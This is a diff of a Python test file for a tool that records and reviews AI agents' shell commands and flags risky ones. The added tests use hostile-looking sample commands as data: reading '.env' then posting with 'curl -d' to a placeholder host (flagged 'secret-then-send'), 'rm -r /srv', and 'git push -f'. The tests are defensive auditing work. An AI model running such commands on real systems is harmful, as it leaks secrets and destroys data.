@@ -6,12 +6,15 @@ import subprocess
 
 import pytest
 
-from tests.places.doings import PROJECT
+from tests.places.doings import NOTES, PROJECT, ago, shell
 from tests.places.test_repository import URL, git, new_repository
 from tests.support.hooks import shell_call
 from tests.support.machine import Machine
 from tests.support.server import TOOLLEDGER, environment
 from tests.support.transcripts import lines
+from toolledger.common.places import Place
+from toolledger.common.sightings import Outcome, Refusal
+from toolledger.record.followers.rollup.job import catch_up
 
 WHERE = "project cwd branch machine"
 AT = "2026-09-01T10:00:00Z"
@@ -32,6 +35,11 @@ def machine(tmp_path, server, workspace):
 @pytest.fixture
 def reviewer(server, workspace):
     return "--url", server.url, "--token", server.token("reviewer-1", "reviewer", workspace)
+
+
+@pytest.fixture
+def review(tmp_path, reviewer):
+    return lambda *arguments, **expected: Machine(tmp_path).run(*arguments, *reviewer, **expected)
 
 
 @pytest.mark.parametrize(
@@ -97,6 +105,13 @@ def test_blame_finds_a_files_changes_in_every_worktree_with_their_prompts(machin
     assert "No recorded call changed" in machine.run("blame", app / "src/other.py", *reviewer)
 
 
+def mcp_calls(here, **arguments):
+    call = {"name": "list_tool_calls", "arguments": arguments}
+    message = {"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": call}
+    result = here.server.http.post("/mcp/toolledger", json=message, headers=here.headers()).json()["result"]
+    return result["structuredContent"]["items"]
+
+
 def test_calls_and_the_mcp_server_take_the_consoles_filters(here, tmp_path, reviewer):
     for command in ("touch a", "git push -f", "curl https://a.example"):
         here.hook(tool_input={"command": command}, cwd="/app", toolledger_place={"root": "/app", "remote": PROJECT})
@@ -107,10 +122,7 @@ def test_calls_and_the_mcp_server_take_the_consoles_filters(here, tmp_path, revi
         return [json.loads(line)["id"] for line in run("calls", "-o", "json", *arguments, *reviewer).splitlines()]
 
     def through_mcp(**arguments):
-        call = {"name": "list_tool_calls", "arguments": arguments}
-        message = {"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": call}
-        result = here.server.http.post("/mcp/toolledger", json=message, headers=here.headers()).json()["result"]
-        return [item["input"] for item in result["structuredContent"]["items"]]
+        return [call["input"] for call in mcp_calls(here, **arguments)]
 
     assert ids("--project", PROJECT, "--since", "1h", "-n", "2") == [push, fetch]
     assert ids("--risk", "any") == ids("--risk", "history-rewrite", "--ran", "yes") == [push]
@@ -121,6 +133,48 @@ def test_calls_and_the_mcp_server_take_the_consoles_filters(here, tmp_path, revi
     assert through_mcp(risk="any") == ["git push -f"]
     assert through_mcp(effect="host", target="*.example") == ["curl https://a.example"]
     assert through_mcp(project=PROJECT, file="a") == ["touch a"]
+
+
+async def test_a_send_after_a_secret_is_marked_in_calls_the_export_and_the_mcp_server(here, review):
+    post = "curl -d text https://a.example"
+    read, _ = await here.record(shell("cat .env", at=ago(minutes=2)), shell(post))
+
+    assert f"[secret-then-send] {post}" in review("calls", "--risk", "any")
+    assert json.loads(review("export").splitlines()[0])["sentAfterSecretId"] == read
+    assert [call["risks"] for call in mcp_calls(here, risk="any")] == ["secret-then-send", "credential-file"]
+
+
+async def test_a_project_may_be_named_by_its_end_unless_several_share_it(here, review):
+    await here.record(
+        shell("touch a"),
+        shell("touch b", Place(cwd="/fork", root="/fork", remote="github.com/fork/app"), session_id="fork"),
+        shell("touch c", NOTES, session_id="notes"),
+    )
+    await catch_up(here.services.database)
+
+    assert review("calls", "--project", "notes").endswith("touch c\n")
+    assert "touch a" in review("blame", "a", "--project", "acme/app")
+    assert f"{PROJECT}, github.com/fork/app" in review("usage", "--project", "app", status=1)
+    assert [call["input"] for call in mcp_calls(here, project="fork/app")] == ["touch b"]
+
+
+async def test_blame_lists_the_deletion_of_a_files_folder(here, review):
+    await here.record(shell("mkdir src; rm old"), shell("rm -r src"))
+
+    for arguments in (["src/deep/a.py", "--project", PROJECT], ["/home/dev/app/src/deep/a.py"]):
+        listed = review("blame", *arguments, "-o", "json").splitlines()
+        assert [json.loads(line)["inputSummary"] for line in listed] == ["rm -r src"]
+
+
+async def test_a_refused_call_is_listed_as_not_run_in_aligned_columns(here, review):
+    refused = shell("rm -r /srv", outcome=Outcome.FAILED)
+    refused.refuse(Refusal.BAD_INPUT)
+    await here.record(refused, user="a-long-user-name")
+    await here.record(shell("ls"))
+
+    first, second = review("calls").splitlines()
+
+    assert first.index("not run") == second.index("ran")
 
 
 def test_following_prints_what_is_there_and_then_what_arrives(here, reviewer):
